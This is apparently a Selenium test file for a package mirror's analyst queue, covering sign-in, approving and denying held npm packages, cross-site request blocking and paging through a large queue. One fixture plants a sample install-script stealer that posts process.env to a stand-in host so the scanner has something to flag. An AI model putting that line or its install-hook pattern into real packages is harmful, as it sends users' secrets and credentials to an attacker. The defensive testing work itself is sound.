"""The mirror's queue as an analyst uses it, in headless Chromium."""

import base64
import re
import sqlite3
from contextlib import ExitStack

import pytest
from conftest import Packer
from mirror_host import TOKEN, mirror_in, sha256
from report_page import Page
from selenium.webdriver import Keys
from test_mirror_clients import Project
from tls_proxy import tls_proxy

ENTRIES = 5000


@pytest.fixture
def page(chromium):
    yield Page(chromium)
    assert [entry for entry in chromium.get_log("browser") if entry["source"] != "network"] == []
    chromium.get("about:blank")


def sign_in(page, token=TOKEN):
    page.wait_for(lambda: page.one("#token").is_displayed())
    page.one("#token").clear()
    page.one("#token").send_keys(token, Keys.ENTER)


def test_from_a_refusal_to_an_install(store, page, start_mirror, mirror_upstream, authority, pack, tmp_path):
    """On SQLite it is reached directly, and on PostgreSQL through a proxy that ends TLS."""
    mirror_upstream.publish(pack.blocked())
    with ExitStack() as stack:
        proxy = stack.enter_context(tls_proxy(authority, "198.51.100.7")) if store.kind == "postgresql" else None
        flags = ["--public-url", proxy.url, "--trusted-proxy", "127.0.0.1"] if proxy else []
        mirror = start_mirror("--store", store, *mirror_upstream.flags, *flags)
        if proxy:
            proxy.target = mirror.url
        settings = {"npm_config_registry": f"{(proxy or mirror).url}/npm/", "npm_config_cafile": authority / "ca.pem"}
        project = Project(tmp_path, settings | {"npm_config_update_notifier": "false"})
        (project.folder / "package.json").write_text("{}")
        install = ["npm", "add", "--ignore-scripts", "--no-audit", "always-blocks"]

        page.chromium.get(re.search(r"See (\S+#\w+)", project.run(*install, succeeds=False))[1])
        page.wait_for_text("#outcome", "Sign in to see" if proxy else "1 package needs a decision")
        assert page.all("#reason") == []
        sign_in(page, "a-token-that-is-wrong")
        page.wait_for_text("#notice", "does not know this token")
        sign_in(page)
        page.wait_for(lambda: page.one("#reason"))
        assert "always-blocks@1.0.0" in page.one("main h2").text
        assert f"{'198.51.100.7' if proxy else '127.0.0.1'}: 1 request" in page.one("#admission").text
        page.one(".approve").click()  # without a reason
        page.one("#reason").send_keys("a <b>drill</b>", Keys.ENTER)
        assert mirror.events("decided") == []
        page.run("arguments[0].value = '2999-01-31'", page.one("#expires"))
        page.one(".approve").click()
        page.wait_for_text("#admission", "until 2999-01-31: a <b>drill</b>")
        assert "No package is held" in page.one("#outcome").text and page.queue() == []
        project.run(*install)
        assert (project.folder / "node_modules/always-blocks/setup.js").exists()

        page.chromium.refresh()
        page.wait_for_text("#admission", "ADMITTED")
        page.one("#list-decisions").click()
        page.wait_for_text("dialog li", "npm:always-blocks 1.0.0 Approved by analyst")
        page.one("dialog .withdraw").click()
        page.wait_for_text("dialog li", "There is none")
        page.press(Keys.ESCAPE)
        page.wait_for(lambda: page.queue() == ["always-blocks@1.0.0"])
        page.one("#reason").send_keys("no drill")
        page.one(".deny").click()
        page.wait_for_text("#admission", "Denied by analyst")
        assert "no drill" in mirror.ask("/npm/always-blocks/-/always-blocks-1.0.0.tgz").phrase
        page.one("#sign-out").click()
        page.wait_for(lambda: page.one("#token").is_displayed())
        assert page.chromium.get_cookies() == [] and page.all(".deny") == []


def test_another_site_cannot_decide(page, start_mirror, other_server, pack):
    mirror = start_mirror()
    mirror.scan(pack.blocked())
    page.chromium.get(f"{mirror.url}/queue")
    sign_in(page)
    page.wait_for(lambda: page.one("#reason"))
    other_server.files["/"] = f'<iframe src="{mirror.url}/queue"></iframe>'.encode()
    page.chromium.get(other_server.url)
    request = """fetch(arguments[0], {method: 'PUT', credentials: 'include', body: arguments[1]})
        .then(() => 'sent', () => 'blocked').then(arguments[2])"""
    url = f"{mirror.url}/v1/decisions/{sha256(pack.blocked())}"
    assert page.chromium.execute_async_script(request, url, '{"action": "approve", "reason": "x"}') == "blocked"
    assert mirror.queue() == ["always-blocks"]
    assert any("frame-ancestors" in entry["message"] for entry in page.chromium.get_log("browser"))


@pytest.fixture(scope="module")
def crowded(binary, tmp_path_factory):
    """A mirror that holds copies of three real entries, each under a digest and a name of its own."""
    folder = tmp_path_factory.mktemp("crowded")
    pack = Packer(folder / "archives")
    with mirror_in(binary, folder, "--store", "store.sqlite") as mirror:
        stealer = "fetch('https://a.example/', {method: 'POST', body: JSON.stringify(process.env)});"
        mirror.scan(pack.npm(name="seed", dependencies={"helper": "https://files.example/helper.tgz"}))
        mirror.scan(pack.npm({"setup.js": stealer}, "seed", scripts={"install": "node setup.js"}))
        mirror.scan(pack.blocked("seed"))
        with sqlite3.connect(folder / "store.sqlite") as store:
            seeds = store.execute("SELECT engine, report, risk FROM verdicts JOIN sightings USING (sha256, engine)")
            seeds = seeds.fetchall()
            store.execute("DELETE FROM sightings")
            for number in range(ENTRIES):
                engine, report, risk = seeds[number % len(seeds)]
                digest, report = f"{number:064x}", report.replace('"seed"', f'"held-{number}"')
                store.execute("INSERT INTO verdicts VALUES (?, ?, '', ?, 0)", (digest, engine, report))
                store.execute(
                    "INSERT INTO sightings (place, ecosystem, name, version, filename, published, claim, sha256, "
                    "engine, context, outcome, risk) VALUES (?, '', '', '', '', '', '', ?, ?, '', 'refused', ?)",
                    (f"sha256/{digest}", digest, engine, risk),
                )
        store.close()
        yield mirror


@pytest.fixture
def crowded_page(page, crowded):
    page.chromium.get(f"{crowded.url}/v1/queue")
    page.wait_for_text("#count", "the first 200 of 5,000 packages")
    return page


def test_it_pages_through_the_queue_in_order_of_risk(crowded_page):
    page = crowded_page
    assert "5,000 packages need a decision" in page.one("#outcome").text
    for shown in range(400, ENTRIES + 1, 200):
        page.run("document.getElementById('more').click()")
        page.wait_for(lambda shown=shown: page.run("return document.querySelectorAll('.row').length") == shown)
        # The page sorts what it has, so rows would move if the mirror sent a graver one late.
        assert page.run("return [...desk.known.values()].every((pkg, index) => queue.matches[index] === pkg)")
    scores = page.run("return [...document.querySelectorAll('.row .faint')].map((score) => +score.textContent)")
    assert scores == sorted(scores, reverse=True) and scores[0] > scores[-1]
    assert len(set(page.queue())) == ENTRIES and page.all("#more") == []


def test_links_and_searches_reach_past_the_first_page(crowded_page, crowded):
    page = crowded_page
    page.chromium.get(f"{crowded.url}/queue#{4998:064x}")
    page.wait_for_text("main h2", "held-4998@1.0.0")
    page.chromium.get(f"{crowded.url}/queue#{'f' * 64}")
    page.wait_for_text("main", "not known to the mirror")
    page.one("#search").send_keys("held-4995@")
    page.wait_for(lambda: page.one("#count").text == "1 of 5,000 packages")
    page.wait_for_text("main h2", "held-4995@1.0.0")


def test_the_keyboard_reaches_and_scrolls_the_detail(crowded_page):
    page = crowded_page
    with page.window(1000, 400):
        page.press(Keys.PAGE_DOWN)
        page.wait_for(lambda: page.one("main").get_property("scrollTop") > 0)
        page.press("q" + Keys.ARROW_DOWN)
        assert (
            page.queue()[1] in page.one("main h2").text
            and page.queue()[1] in page.chromium.switch_to.active_element.text
        )
        page.press(Keys.TAB * 2)  # past "Show more"
        assert page.chromium.switch_to.active_element == page.one("main")
        page.run("document.getElementById('skip').focus()")
        page.press(Keys.ENTER)
        assert page.chromium.switch_to.active_element == page.one("main")


@pytest.mark.parametrize("size", [(1000, 260), (680, 380), (320, 480)], ids=["short", "zoomed", "narrow"])
def test_a_small_window_keeps_the_list(crowded_page, size):
    page = crowded_page
    with page.window(*size):
        assert page.box("#queue")["height"] > 2.5 * page.box(".row")["height"]
        page.choose(page.queue()[30])
        assert page.run("return document.documentElement.scrollWidth <= innerWidth")
        assert 0 <= page.box("main h2")["top"] < size[1]


def test_paper_has_the_list_and_then_all_the_evidence(crowded_page):
    page = crowded_page
    with page.paper():
        page.run("dispatchEvent(new Event('beforeprint'))")
        assert page.box(".row:last-of-type")["bottom"] <= page.box("main h2")["top"]
        assert page.all("details:not([open])") == [] and len(page.all(".finding .listing")) > 1
        for pane in page.all("nav, main, #queue"):
            assert pane.get_property("scrollHeight") <= pane.get_property("offsetHeight") + 1
        page.run("dispatchEvent(new Event('afterprint'))")
    assert len(page.all("details[open]")) == 1
    assert base64.b64decode(page.chromium.print_page()).count(b"/Type /Page\n") > 5
